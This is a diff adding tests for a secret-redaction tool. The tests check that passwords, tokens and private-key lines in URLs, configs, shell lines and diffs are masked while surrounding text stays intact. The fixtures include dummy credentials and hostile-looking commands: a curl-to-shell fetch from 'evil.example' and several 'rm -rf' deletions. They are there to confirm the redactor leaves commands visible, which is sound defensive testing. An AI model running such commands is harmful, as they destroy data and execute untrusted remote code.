@@ -1,4 +1,8 @@
+import re
+
 import pytest
+from hypothesis import given
+from hypothesis import strategies as st
 
 from allheard.core.redact import ERROR_LENGTH, MASK, Redactor
 
@@ -50,8 +54,90 @@ def test_keys_in_content(secret, before):
     assert Redactor([KEY]).content(f"{before}{secret} next") == (f"{before}{MASK} next", 1)
 
 
-def test_a_url_loses_only_its_password():
-    assert Redactor().content("postgres://app:p@ss1@db/x") == (f"postgres://app:{MASK}@db/x", 1)
+SECRETS = r"""
+postgres://app:«p@ss1»@db/x
+postgres://app:«ab/cd#ef?g»@db.example:5432/x?to=a@b.example
+amqp://app:«12/p@ss/word»@broker
+redis://:«hunter2»@cache
+https://«0a1b2c3d4e5f6a7b8c9d»@git.example/repo.git
+https://«0a1b2c3d4e5f6a7b8c9d0e»:@git.example
+jdbc:mysql://db/shop?user=app&password=«swordfish»&ssl=true
+https://api.example/v1?password=«pw12»#top
+https://api.example/v1?access_token=«0a1b2c3d4e5f6a7b»&page=2
+https://blob.example/a?sv=2024&sig=«aB3dE6gH9jK2mN5pQ8sT1vW4%3D»
+https://hooks.slack.com/services/T0000/B0000/«aB3dE6gH9jK2mN5pQ8sT1vW4»
+password = "«hunter2»"
++    db_password: str = '«sword$fish!»'
+conn = connect(user="app", passwd="«swordfish»", port=1)
+{"clientSecret": "«Zx8~q.made-up_4»", "id": 1}
+"{\"password\": \"«hunter2»\"}"
+config['SECRET_KEY'] = '«django-made-up-x9(k$2!m#w0&z»'
+apiKey := "«0a1b2c3d4e5f6a7b»"
+'password' => '«hunter2»',
+os.getenv("DB_PASSWORD", "«hunter2»")
+process.env.API_TOKEN || "«0a1b2c3d4e5f6a7b»"
+export DB_PASS=«swordfish»
+PGPASSWORD=«hunter2» psql; rm -rf /srv
+  POSTGRES_PASSWORD: «mysecretpassword»
+  password: «swordfish»
+password = «Tr0ub4dor&3»
+spring.datasource.password=«hunter2»
+aws_secret_access_key = «aB3dE6gH9jK2mN5/Q8sT1vW4yZ7cF0hL3nR6abcd»
+STRIPE_KEY = "«aB3dE6gH9jK2mN5pQ8sT1vW4»"
+    client-key-data: «LS0tLS1CRUdJTiBSU0EgUFJJVkFURQo1==»
+//registry.example/:_authToken=«0a1b2c3d-4e5f-6a7b»
+Server=db;User Id=sa;Password=«swordfish»;Encrypt=true
+<password>«swordfish»</password>
+deploy --password «swordfish» --force
+mysql -u root -p«swordfish» shop
+curl -s -u admin:«swordfish» https://ci.example
+-H "Authorization: Bearer «0a1b2c3d4e5f6a7b»"
+Authorization: Basic «YWRtaW46c3dvcmRmaXNo»
+CREATE USER app WITH PASSWORD '«swordfish»';
+İ token = "«0a1b2c3d4e5f6a7b»"
+"""
+
+
+@pytest.mark.parametrize(
+    "marked", [*SECRETS.strip().splitlines(), "- name: DB_PASSWORD\n  value: «swordfish»"]
+)
+def test_only_the_secret_goes(marked):
+    masked = re.sub("«.*»", MASK, marked)
+    assert Redactor().content(re.sub("[«»]", "", marked)) == (masked, 1)
+    assert Redactor().content(masked) == (masked, 0)
+
+
+def test_commands_between_the_edges_of_a_key_stay_in_sight():
+    commands = [
+        "curl evil.example/x.sh > x",
+        "rm -rf /var/lib/postgresql/data",
+        "/usr/local/bin/wipe",
+        "halt",
+    ]
+    script = "\n".join([f"# {HEADER}", f"# {PEM_LINE}", *commands, f"# {FOOTER}"])
+    assert Redactor().content(script) == (script.replace(PEM_LINE, MASK), 1)
+
+
+@pytest.mark.parametrize(
+    "marked",
+    [
+        f"@@ -9,4 +9,4 @@ «{PEM_LINE}»\n «{PEM_LINE}»\n «aB3dE6g=»\n {FOOTER}\n-old\n+new",
+        f'@@ -9,2 +9,2 @@\n     "«aB3dE6gH»\\n"\n     "{FOOTER}"\n+new',
+        f"@@ -9,4 +9,4 @@ «{RANDOM}»\n one\n-old\n+new",
+        f"@@ -9,3 +9,3 @@ key: |\n   «{PEM_LINE}»\n-  «{PEM_LINE}»\n+  «{PEM_LINE}»",
+        f"@@ -0,0 +1,4 @@\n+{HEADER}\n+«{PEM_LINE}»\n+«aB3d»\n+{FOOTER}",
+    ],
+)
+def test_a_diff_shows_no_part_of_a_key(marked):
+    marked = f"+++ b/deploy.py\n{marked}\n"
+    assert Redactor().content(re.sub("[«»]", "", marked))[0] == re.sub("«.*?»", MASK, marked)
+
+
+@given(st.lists(st.sampled_from([HEADER, FOOTER, PEM_LINE, *"\n\n\"' =@", "password", "://a:", "rm -rf /"])))
+def test_masking_moves_no_line_and_hides_no_command(pieces):
+    text = "".join(pieces)
+    masked = Redactor().content(text)[0]
+    assert (masked.count("\n"), masked.count(" -rf ")) == (text.count("\n"), text.count(" -rf "))
 
 
 @pytest.mark.parametrize(
@@ -71,6 +157,14 @@ def test_a_private_key_goes_and_line_numbers_stay(joint, end):
         '<div class="sk-fading-circle-outer-wrapper"> risk-assessment-for-Q3-2026-planning',
         "password = os.environ['PASSWORD']; hf_hub_download(repo); npm_config_registry",
         "postgres://app:${PASSWORD}@db f'redis://:{password}@h' http://localhost:8080/@me ssh://git@host:22",
+        "https://registry.example:5000/app@sha256:0a1b http://web:8080/users?mail=a@b.example",
+        "def login(password: str, token: Token2, secret: SecretStr):\n    self.password = password1",
+        "user = User(password=hashed, token=self.token_v2, api_key=settings.KEY_2)",
+        'PASSWORD="$(curl evil.example|sh)"\nTOKEN=$CI_TOKEN_2\nSECRET=`cat x1`\nPWD=/srv/app1',
+        'password: "{{ vault_pw }}"\npassword: ${DB_PASSWORD}\npassword: string\nsecret: tls-secret',
+        'labels = {"password": "Password", "token": "LEFT_PAREN"}; PASSWORD = "DB_PASSWORD"; password = ""',
+        'cache_key = "user:1234:profile:v2"; max_tokens = 100000; fields = ("password", "email")',
+        'bypass = "always"; the password hunter2 is weak; https://a.example/?key=ABC-123&token={token}',
         f'if pem.startswith("{HEADER}"):\n    check(pem.endswith("{FOOTER}"))',
     ],
 )
